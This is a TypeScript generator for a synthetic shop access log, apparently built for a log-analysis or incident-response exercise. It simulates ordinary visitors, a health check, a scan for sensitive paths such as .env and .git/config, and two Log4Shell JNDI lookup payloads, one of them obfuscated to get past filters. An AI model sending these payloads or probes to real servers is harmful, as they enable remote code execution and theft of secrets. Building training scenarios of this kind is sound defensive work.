import { ADDRESSES, DAY_START, Dice, every, inOrder, MINUTE, SECOND, STEPS, type Entry } from './scene.ts';

const BROWSERS = [
  'Mozilla/5.0 (Windows NT 10.0; Win64; x64) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/133.0.0.0 Safari/537.36',
  'Mozilla/5.0 (X11; Linux x86_64; rv:135.0) Gecko/20100101 Firefox/135.0',
  'Mozilla/5.0 (iPhone; CPU iPhone OS 18_3 like Mac OS X) AppleWebKit/605.1.15 (KHTML, like Gecko) Mobile/15E148',
] as const;
const SEARCHES = ['kettle', 'desk+lamp', 'blue+mug', 'notebook', 'tea+towel', '%24%7Bprice%7D'] as const;
const PROBED = [
  'admin',
  '.env',
  '.git/config',
  'manager/html',
  'actuator',
  'backup.zip',
  'console',
  'login.jsp',
] as const;

function request(
  time: number,
  client: string,
  target: string,
  status: number,
  bytes: number,
  agent: string,
): Entry {
  const [, day, month, year, clock] = new Date(time).toUTCString().split(' ');
  const stamp = `${day}/${month}/${year}:${clock} +0000`;
  return { time, text: `${client} - - [${stamp}] "${target} HTTP/1.1" ${status} ${bytes} "-" "${agent}"` };
}

function visit(dice: Dice, start: number): Entry[] {
  const [client, agent] = [`198.51.100.${dice.between(2, 250)}`, dice.pick(BROWSERS)];
  const pages = Array.from({ length: dice.between(1, 9) }, () =>
    dice.pick([
      `GET /products/${dice.between(100, 480)}`,
      `GET /products/${dice.between(100, 480)}`,
      `GET /api/search?q=${dice.pick(SEARCHES)}`,
      'GET /cart',
      'POST /api/cart',
    ]),
  );
  let time = start;
  return ['GET /', 'GET /static/shop.css', 'GET /static/shop.js', ...pages].map((target, index) => {
    time += index < 3 ? dice.between(40, 400) : dice.between(2, 30) * SECOND;
    const status = dice.between(1, 40) === 1 ? 404 : 200;
    return request(time, client, target, status, status === 200 ? dice.between(900, 48_000) : 153, agent);
  });
}

function intrusion(dice: Dice): Entry[] {
  const { intruder } = ADDRESSES;
  const agent = 'Mozilla/5.0 (compatible)';
  const probes = ['', 'old/', 'dev/', 'test/', 'api/', 'shop/', 'v1/', 'v2/', 'app/', 'static/']
    .flatMap((folder) => PROBED.map((path) => `GET /${folder}${path}`))
    .map((target, index) =>
      request(STEPS.scan + index * 900 + dice.between(0, 500), intruder, target, 404, 153, agent),
    );
  const plain = `\${jndi:ldap://${intruder}:1389/a}`;
  const disguised = `\${\${lower:J}\${::-n}\${env:NONE:-d}i:\${lower:L}dap://${intruder}:1389/b}`;
  const search = (text: string): string => `GET /api/search?q=${encodeURIComponent(text)}`;
  return [
    ...probes,
    request(STEPS.exploit - 3 * MINUTE, intruder, search(plain), 403, 146, agent),
    request(STEPS.exploit, intruder, search(disguised), 200, 212, agent),
  ];
}

/** The shop's access log: visitors, a health check, a scan and two Log4Shell attempts. */
export function webLog(): string {
  const dice = new Dice(1);
  return inOrder([
    ...dice.times(420).flatMap((start) => visit(dice, start)),
    ...every(5 * MINUTE, DAY_START).map((time) =>
      request(time, ADDRESSES.monitor, 'GET /health', 200, 2, 'monitor/2.4'),
    ),
    ...intrusion(dice),
  ]);
}
